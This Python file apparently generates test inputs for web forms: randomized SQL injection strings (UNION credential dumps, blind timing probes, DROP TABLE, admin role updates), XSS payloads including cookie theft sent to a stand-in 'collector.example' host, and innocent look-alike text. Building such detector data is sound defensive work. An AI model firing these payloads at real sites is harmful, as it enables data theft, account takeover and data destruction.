"""What gets typed into web forms: textbook injection test strings, and innocent text that resembles them."""

from lab.scene import Scene
from lab.standins.webapp import prose


def _recased(scene: Scene, text: str) -> str:
    if scene.chance(0.08):
        return "".join(scene.pick(letter.lower(), letter.upper()) for letter in text)
    return scene.pick(text, text, text.lower())


def sql_injection(scene: Scene) -> str:
    n, word = scene.pick(1, 1, 2, scene.rng.randrange(9999)), scene.word(1, 5)
    table = scene.pick("users", "accounts", "admin", "members")
    columns = scene.pick("user, password", "username,passwd", "1,2,3", "NULL,NULL", "null, version()", "1,database()")
    truth = scene.pick(f"{n}={n}", f"{n} = {n}", f"{n}={n + 1}", f"'{word}'='{word}'", "true", "2>1")
    comment = scene.pick("--", "-- ", "-- -", "#", " #", "/*", ";--", "")
    start = scene.pick("", "1", "1", "-1", "admin", "%", word, str(n))
    quote = scene.pick("'", "'", "'", "'", '"', "')", "'))", "" if start[-1:].isdigit() else "'")
    clause = scene.pick(
        f"OR {truth}{comment}",
        f"OR {truth}{comment}",
        f"{scene.pick('OR', 'OR', 'AND')} '{n}'='{n}",
        "OR ''='",
        f"AND {truth}{comment}",
        f"UNION SELECT {columns}{comment}",
        f"UNION {scene.pick('', 'ALL ')}SELECT {columns} FROM {table}{comment}",
        f"OR {truth} UNION SELECT {columns}{comment}",
        f"AND 1=0 UNION SELECT null, table_name FROM information_schema.tables{comment}",
        f"UNION SELECT 1,group_concat(column_name) FROM information_schema.columns WHERE table_name='{table}'{comment}",
        f"UNION SELECT name, sql FROM sqlite_master{comment}",
        f"UNION SELECT @@version, concat(user,0x3a,password) FROM {table}{comment}",
        f"ORDER BY {scene.rng.randint(1, 12)}{comment or '--'}",
        f"GROUP BY 1 HAVING {truth}{comment}",
        f"AND SLEEP({scene.rng.randint(1, 9)}){comment}",
        f"AND (SELECT {n} FROM (SELECT(SLEEP(5))){word}){comment}",
        f"; WAITFOR DELAY '0:0:5'{comment}",
        f"; SELECT pg_sleep(5){comment}",
        f"; DROP TABLE {table}{comment}",
        f"; UPDATE {table} SET role='admin' WHERE id={n}{comment}",
        f"AND ASCII(SUBSTRING((SELECT password FROM {table} LIMIT 1),{n},1))>{scene.rng.randrange(32, 127)}{comment}",
        f"AND LENGTH(database())={n}{comment}",
        f"AND extractvalue(1,concat(0x7e,version())){comment}",
        f"AND {n}=CONVERT(int,(SELECT @@version)){comment}",
        f"AND EXISTS(SELECT * FROM {table}){comment}",
        f"|| (SELECT CASE WHEN ({truth}) THEN 1 ELSE 0 END){comment}",
    )
    if scene.chance(0.04):
        return f"admin'{scene.pick('--', '-- ', ' #', '/*')}"
    text = f"{start}{quote} {_recased(scene, clause)}"
    return text.replace(" ", "/**/") if scene.chance(0.06) else text


def script_injection(scene: Scene) -> str:
    shown = scene.pick("1", "'XSS'", '"xss"', "document.cookie", "document.domain", f"'{scene.word()}'", "/x/")
    code = scene.pick(
        *[f"alert({shown})"] * 5,
        f"prompt({shown})",
        f"confirm({shown});",
        "alert`1`",
        f"console.log({shown})",
        "eval(String.fromCharCode(97,108,101,114,116,40,49,41))",
        "document.location='http://collector.example/?c='+document.cookie",
        "new Image().src='//collector.example/'+document.cookie",
        f"document.write('{scene.word()}')",
    )
    script = _recased(scene, scene.pick("script", "script", "script", "SCRIPT"))
    markup = scene.pick(
        *[f"<{script}>{code}</{script}>"] * 6,
        f'<script type="text/javascript">{code}</script>',
        f"<script src=http://collector.example/{scene.word()}.js></script>",
        f"<scr<script>ipt>{code}</script>",
        f"<img src=x onerror={code}>",
        f'<IMG SRC="{scene.word(1, 4)}" ONERROR="{code}">',
        f"<svg{scene.pick(' ', '/')}onload={code}>",
        f"<body onload={code}>",
        f'<iframe src="javascript:{code}"></iframe>',
        f'<a href="javascript:{code}">{scene.word()}</a>',
        f'<{scene.pick("div", "b", "a")} onmouseover="{code}">{scene.word()}',
        f"<input autofocus onfocus={code}>",
        f"<details open ontoggle={code}>",
        f"<video><source onerror={code}>",
        f'" onmouseover="{code}',
        f"javascript:{code}",
        f"';{code}//",
    )
    return scene.pick("", "", "", "", '">', "'>", "</title>", "</script>", f"{scene.word()} ") + markup


def awkward_text(scene: Scene) -> str:
    """Innocent, but with quotes, brackets, SQL's words or code."""
    word, words, n = scene.word(), prose(scene.rng, scene.count(1, 12)), scene.rng.randrange(100)
    return scene.pick(
        f"O'{word.title()}",
        f"it's {words} and that's all",
        f"the kids' or the parents' {word}",
        f'"{words}" OR "{word}" -{scene.word()}',
        "rock 'n' roll -- greatest hits",
        f"{words} (2nd edition) [{n}]",
        f"select a {word} from the list and order by price",
        "european union select committee report",
        f"how to drop a table leg; update {n}",
        f"5' 11\" or {n} cm",
        f"price < {n} and rating > 4",
        f"{words} <3 :-) -> {word}",
        f"{word.title()} <{word}@mail.example>",
        f"<b>{words}</b> and <i>{word}</i>",
        f'<p>{words} <a href="https://{word}.example/">{word}</a></p><img src="/{word}.png" alt="{word}">',
        f"for (i = 0; i < {n}; i++) {{ total += {word}[i]; }}",
        f"def {word}(x): return x['{word}'] or {n}  # fallback",
        f"std::vector<int> {word}; List<String>",
        f"if [ \"${word}\" = '{n}' ]; then echo ok; fi",
        f"TypeError: cannot read properties of undefined (reading '{word}')",
        f"javascript {word} tutorial: alert box, script tag",
        f"weather alert ({word}) for the film script",
        f'{{"filter": {{"{word}": [1, 2]}}, "sort": "-date"}}',
        f"name eq '{word}' and size gt {n}",
        f'rate({word}_total{{job="{word}"}}[5m]) > {n}',
        f"query {{ {word}(id: {n}) {{ name }} }}",
        f"https://{word}.example/cb?state={scene.word(20, 40)}&next=%2F{word}#top",
        f"C:\\Users\\{word}\\50% off & more #1",
        f"{scene.word(2, 5)}'{scene.word(2, 4)};<{n}>\"=",
        "größe 42 été 東京",
        f"1+1=2, {n}*3/4",
        words,
    )
